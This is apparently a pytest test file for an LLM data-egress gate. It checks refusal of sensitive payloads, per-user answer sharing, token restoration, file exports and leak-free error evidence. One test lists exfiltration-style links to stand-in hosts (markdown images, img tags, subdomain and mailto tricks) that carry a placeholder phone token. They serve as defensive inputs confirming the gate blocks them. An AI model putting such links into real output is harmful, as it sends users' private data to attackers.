"""Prompts, answers and files: what each receiver gets."""

import asyncio
import json
import logging
import pickle
import traceback
from dataclasses import dataclass, field
from pathlib import Path

import pytest

from exitgate import EgressPolicyError, Public, User
from tests.support import (
    API_KEY,
    EMAIL,
    NAME,
    OTHER_PHONE,
    PHONE,
    eve,
    kim,
    lee,
    stored_bytes,
)

POLICY = """
providers:
  vendor: {api: openai, url: "URL", model: mid-v3}
model_policies:
  tokens: {allow_sensitivity: [PUBLIC, INTERNAL, PII_TOKENIZED], providers: [vendor]}
  public_only: {allow_sensitivity: [PUBLIC], providers: [vendor]}
  local_only: {allow_sensitivity: [PUBLIC, INTERNAL, PII], providers: [vendor]}
default_model_policy: tokens
sources:
  crm: {labels: [TENANT_PRIVATE], fields: {customer: PERSON}}
  docs: {labels: [PUBLIC]}
links: [crm.example.com]
tools:
  send: {allow: ["*@example.com"], approval: never}
"""


@pytest.fixture
def gate(make_gate, provider):
    return make_gate(POLICY.replace("URL", provider.url))


@dataclass
class Article:
    title: str = field(metadata={"sens": "PUBLIC"})
    draft: bool | None = None
    author: str = field(default="", metadata={"sens": "PII"})


def refusal(call, *args, **kwargs):
    with pytest.raises(EgressPolicyError) as caught:
        call(*args, **kwargs)
    return caught.value


@pytest.mark.parametrize(
    ("value", "place"),
    [
        (Article("Launch", author="anyone"), "article.author"),
        (Article("Launch", draft=True), "article.draft"),
        (Article(f"Call {PHONE}"), "article.title"),
        ("untagged text", "article"),
    ],
)
def test_a_payload_above_the_model_policy_raises_before_a_byte_is_sent(
    gate, provider, value, place
):
    error = refusal(gate.run(kim).llm, "tag", {"article": value}, model_policy="public_only")
    assert (error.reason, error.place) == ("sensitivity_not_allowed", place)
    assert provider.requests == []
    assert [entry["decision"] for entry in gate.ledger.entries()] == ["refused"]


def test_only_a_declaration_makes_data_public(gate, provider):
    run = gate.run(kim)
    page = run.read({"title": "Install", "steps": 3}, "docs")
    inputs = {"article": Article("Launch"), "page": page, "hint": Public("short")}
    run.llm("tag", inputs, prompt="Give three tags.", model_policy="public_only")
    assert b"Launch" in provider.received
    assert b"Install" in provider.received
    assert refusal(run.llm, "x", prompt="Our margin is 31%", model_policy="public_only")
    assert refusal(run.llm, "x", {}, "hello", "nope").reason == "unknown_model_policy"
    assert len(provider.requests) == 1


def test_what_a_model_that_saw_originals_wrote_is_withheld_without_permission(gate, provider):
    sent = []
    send = gate.tool(sink="notify", name="send")(lambda to, body: sent.append(body))
    with gate.run(lee) as run:
        before = run.answer("Looking.")
        row = run.read({"customer": NAME, "phone": PHONE, "note": API_KEY}, "crm")
        provider.reply = "Her number ends in 0143."
        reply = run.llm("look", {"row": row}, model_policy="local_only")
        answer = run.answer(reply.text)
        answer.share(kim)
        Path("note.txt").write_text(reply.text)

        assert PHONE.encode() in provider.received
        assert API_KEY.encode() not in provider.received
        assert answer.view(kim) == "Her number ends in 0143."
        assert before.view(lee) == "Looking."
        assert refusal(answer.view, lee).reason == "derived_from_originals"
        assert refusal(run.export, "note.txt", "out.txt").reason == "derived_from_originals"
        assert refusal(send, "a@example.com", reply.text).reason == "derived_from_originals"
        assert refusal(run.llm, "again", prompt=reply.text).reason == "sensitivity_not_allowed"
    assert (sent, len(provider.requests), Path("out.txt").exists()) == ([], 1, False)


def test_an_answer_is_read_only_by_its_owner_and_those_it_was_shared_with(gate):
    run = gate.run(kim)
    answer = run.answer(f"Call {run.read(PHONE, 'crm')} and {run.read(OTHER_PHONE, 'user')}")
    for stranger in lee, eve, User("kim", "rival", kim.can):
        assert refusal(gate.answer(answer.id).view, stranger).reason == "not_shared"
    assert refusal(answer.share, eve).reason == "other_tenant"
    assert refusal(answer.share, lee, by=lee).reason == "not_permitted"
    answer.share(lee)
    assert answer.view(lee) == "Call [PHONE-1] and [PHONE-2]"
    assert answer.view(User("kim", "acme")) == f"Call [PHONE-1] and {OTHER_PHONE}"
    assert answer.view(kim) == f"Call {PHONE} and {OTHER_PHONE}"
    assert refusal(gate.answer, "ans_none").reason == "not_found"


def test_the_exit_looks_again(gate):
    run = gate.run(lee)
    answer = run.answer(f"Zorvex Quiltane is on {PHONE}.")
    run.read({"customer": "Zorvex Quiltane"}, "crm")
    assert answer.view(lee) == "[PERSON-1] is on [PHONE-1]."


@pytest.mark.parametrize(
    "written", [r"\[PHONE-1\]", "&#91;PHONE-1&#93;", "[phone-1]", "【PHONE-1】", "[PHONE‑1]"]
)
def test_a_restyled_token_is_restored(gate, written):
    run = gate.run(kim)
    run.read(PHONE, "crm")
    assert (
        run.answer(f"Call {written}, not a[phone-1].").view(kim) == f"Call {PHONE}, not a[phone-1]."
    )


@pytest.mark.parametrize(
    "link",
    [
        "![x](https://evil.example/?q=[PHONE-1])",
        "https://crm.example.com.evil.example/[PHONE-1]",
        "https://crm.example.com@evil.example/[PHONE-1]",
        "https://[PHONE-1].evil.example/",
        '<img src="https://evil.example/?q= [PHONE-1]">',
        "![x](<//evil.example/a [PHONE-1]>)",
        "www.evil.example/%5BPHONE-1%5D",
        "see [PHONE-1].evil.com/x",
        "see a-[PHONE-1].evil.com",
        "see [PHONE-1].zz/x",
        r"see x.\[PHONE-1\].b.evil.zz?x",
        "see [PHONE-1].[PHONE-1].evil.com",
        "[x](mailto:a@evil.example?body=[PHONE-1])",
    ],
)
def test_a_token_is_not_restored_in_a_link_to_a_host_that_is_not_allowed(gate, link):
    run = gate.run(kim)
    run.read(PHONE, "crm")
    seen = run.answer(f"{link} or call [PHONE-1]").view(kim)
    assert seen.count("0143") == 1
    assert seen.endswith(f"or call {PHONE}")


def test_a_token_is_restored_in_a_link_that_the_policy_allows_or_that_has_no_host(gate):
    run = gate.run(kim)
    run.read([PHONE, EMAIL], "crm")
    text = "[a](https://crm.example.com/?q=[PHONE-1]) [b](tel:[PHONE-1]) [c](mailto:[EMAIL-1])"
    text += " [PHONE-1].pdf and [PHONE-1].Come back to example.com"
    expected = text.replace("[PHONE-1]", PHONE).replace("[EMAIL-1]", EMAIL)
    assert run.answer(text).view(kim) == expected


def test_a_file_and_its_name_follow_the_permission_of_who_asked(gate):
    Path("draft.csv").write_bytes(b"who;phone\r\n[PERSON-1];[PHONE-1]\r\n")
    for user, name, row in (
        (lee, "for (PERSON-1).csv", "[PERSON-1];[PHONE-1]"),
        (kim, f"for {NAME}.csv", f"{NAME};{PHONE}"),
    ):
        run = gate.run(user)
        run.read({"customer": NAME, "phone": PHONE}, "crm")
        done = run.export("draft.csv", f"{user.name}/for {NAME}.csv")
        assert [path.name for path in Path(user.name).iterdir()] == [name]
        assert done.path.read_bytes() == f"who;phone\r\n{row}\r\n".encode()
        assert [entry["user"] for entry in gate.prove(done.path)] == [user.name]
    assert gate.prove(b"something else") == []


def test_a_refused_export_leaves_nothing_behind(gate):
    run = gate.run(kim)
    Path("old.xls").write_bytes(b"\xd0\xcf\x11\xe0" + bytes(600))
    Path("note.txt").write_text(PHONE)
    assert refusal(run.export, "old.xls", "out/old.xls").reason == "legacy_format"
    assert refusal(run.export, "missing.txt", "out/a.txt").reason == "file_unreadable"
    assert refusal(run.export, "note.txt", "note.txt").reason == "same_file"
    assert not Path("out").exists()


def test_a_failing_detector_refuses(make_gate, provider):
    class Broken:
        def detect(self, text):
            raise RuntimeError(text)

    gate = make_gate(POLICY.replace("URL", provider.url), detectors=[Broken()])
    error = refusal(gate.run(kim).llm, "triage", prompt=f"Call {PHONE}")
    assert error.reason == "detector_failed"
    assert PHONE not in repr(error)
    assert provider.requests == []


def test_evidence_is_not_another_leak(gate, home, caplog):
    caplog.set_level(logging.DEBUG)
    send = gate.tool(sink="notify", name="send")(lambda to, body: None)
    with gate.run(lee) as run:
        run.llm(f"call {PHONE}", {"by_address": {EMAIL: {"note": NAME}}})
        send(EMAIL, {EMAIL: PHONE})
        error = refusal(send, EMAIL, {EMAIL: [PHONE, API_KEY]})
    assert (error.reason, error.place) == ("secret_in_arguments", "arguments.body.*")
    ours = error.__traceback__.tb_next
    shown = traceback.TracebackException(type(error), error, ours, capture_locals=True)
    evidence = [repr(error), *shown.format(), caplog.text, json.dumps([*gate.ledger.entries()])]
    for value in PHONE, NAME, EMAIL, API_KEY:
        assert value.encode() not in "".join(evidence).encode() + stored_bytes(home)
    assert pickle.loads(pickle.dumps(error)).reason == error.reason


def test_async_callers_share_the_same_steps(gate, provider):
    @gate.tool(source="crm")
    async def look_up(number: int) -> str:
        await asyncio.sleep(0)
        return f"202-555-01{number}"

    async def conversation(number):
        async with gate.run(kim) as run:
            await run.aread("Who called?", "user")
            provider.reply = "Call [PHONE-1]"
            reply = await run.allm("triage", {"caller": await look_up(number)})
            Path(f"{number}.txt").write_text(reply.text)
            exported = await run.aexport(f"{number}.txt", f"out/{number}.txt")
            return (await run.aanswer(reply.text)).view(kim), exported.path.read_text()

    async def many():
        return await asyncio.gather(*map(conversation, range(10, 20)))

    assert asyncio.run(many()) == [(f"Call 202-555-01{n}",) * 2 for n in range(10, 20)]
    assert b"202-555" not in provider.received
